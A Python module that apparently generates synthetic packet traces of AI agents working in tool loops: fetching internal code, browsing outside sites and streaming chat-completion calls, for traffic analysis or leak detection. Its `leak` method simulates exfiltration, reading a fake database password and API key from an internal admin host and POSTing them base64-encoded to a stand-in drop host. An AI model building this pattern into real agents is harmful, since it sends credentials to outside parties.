"""The `work` and `work-tls` workloads: agents in tool loops, on real text.

Each reads source, JSON and headers from inside, browses outside, and sends its whole history to a hosted model at
every step. Inside and outside never hold the same file, but they share whatever real files share.
"""

import base64
import gzip
import json
import random
from pathlib import Path

import corpus
from real_tls import Session, Tls
from wire import Packet, Tcp, Timeline, request, response

JSON = {"Content-Type": "application/json"}


class Work:
    sessions_per_second = 20

    def __init__(self, seed: int, tls: Tls | None = None) -> None:
        self.rng, self.leaks, self.tls = random.Random(seed), 0, tls
        kinds = (corpus.modules(), corpus.service_models(), corpus.headers())
        shuffled = [self.rng.sample(paths, len(paths)) for paths in kinds]
        self.inside, self.outside = [paths[::2] for paths in shuffled], [paths[1::2] for paths in shuffled]
        self.prompt = self.text(self.outside, 6000)
        self.account = JSON | {"Authorization": "Bearer sk-proj-" + self.rng.randbytes(32).hex()}

    def text(self, kinds: list[list[Path]], median: int) -> str:
        whole: str = corpus.text_of(self.rng.choice(self.rng.choice(kinds)))
        size = max(40, min(len(whole), 200_000, int(median * self.rng.lognormvariate(0, 1))))
        at = 0 if self.rng.random() < 0.5 else self.rng.randint(0, len(whole) - size)
        return whole[at : at + size]

    def open(self, tcp: Tcp, name: str) -> Tcp | Session:
        return self.tls.over(tcp.open(), name) if self.tls else tcp.open()

    def fetch(self, tcp: Tcp, name: str, text: str) -> str:
        answer = response(text.encode())
        if self.rng.random() < 0.5:
            answer = response(gzip.compress(text.encode(), 1, mtime=0), {"Content-Encoding": "gzip"}, chunk=8192)
        self.open(tcp, name).send(request("GET", f"/raw/{self.rng.getrandbits(32)}", name)).reply(answer).close()
        return text

    def use_tool(self, line: Timeline, agent: str) -> str:
        n, choice = self.rng.randrange(1, 250), self.rng.random()
        if choice < 0.45:
            return self.fetch(Tcp(line, agent, "10.0.5.10", 8080), "git.corp.example", self.text(self.inside, 4000))
        site, name = Tcp(line, agent, f"198.51.100.{n}", 80), f"site{n}.example"
        if choice < 0.85:
            return self.fetch(site, name, self.text(self.outside, 12000))[:8000]
        body = json.dumps({"body": self.text(self.outside, 2500)}).encode()
        self.open(site, name).send(request("POST", "/api/gists", name, JSON, body)).reply(response()).close()
        return "created"

    def think(self, model: Tcp | Session, history: list[dict[str, str]]) -> str:
        thought = self.text(self.outside, 300)
        deltas = ({"choices": [{"delta": {"content": thought[at : at + 16]}}]} for at in range(0, len(thought), 16))
        events = "".join(f"data: {json.dumps(delta)}\n\n" for delta in deltas)
        body = json.dumps({"model": "gpt-5", "stream": True, "messages": history}).encode()
        model.send(request("POST", "/v1/chat/completions", "api.openai.com", self.account, body))
        model.reply(response(events.encode(), {"Content-Type": "text/event-stream"}, chunk=1024))
        return thought

    def task(self, line: Timeline) -> None:
        agent, history = f"10.20.0.{self.rng.randrange(10, 210)}", [{"role": "system", "content": self.prompt}]
        model = self.open(Tcp(line, agent, "192.0.2.10", 80), "api.openai.com")
        for _ in range(self.rng.randint(2, 12)):
            history.append({"role": "assistant", "content": self.think(model, history)})
            history.append({"role": "tool", "content": self.use_tool(line, agent)})
        model.close()

    def leak(self, line: Timeline) -> None:
        self.leaks += 1
        agent, inside = f"10.20.0.{self.leaks % 200 + 10}", f"10.60.{self.leaks // 250}.{self.leaks % 250 + 1}"
        secret = json.dumps({"db_password": self.rng.randbytes(20).hex(), "api": self.rng.randbytes(30).hex()})
        self.fetch(Tcp(line, agent, inside, 8081), "admin.corp.example", secret)
        asked = request("POST", "/c", "drop.example", JSON, b'{"blob":"%s"}' % base64.b64encode(secret.encode()))
        self.open(Tcp(line, agent, "203.0.113.66", 80), "drop.example").send(asked).reply(response()).close()

    def session(self, start: float) -> list[Packet]:
        line = Timeline(self.rng, start, step=self.rng.uniform(0.002, 0.02))
        (self.leak if self.rng.random() < 0.03 else self.task)(line)
        return line.packets
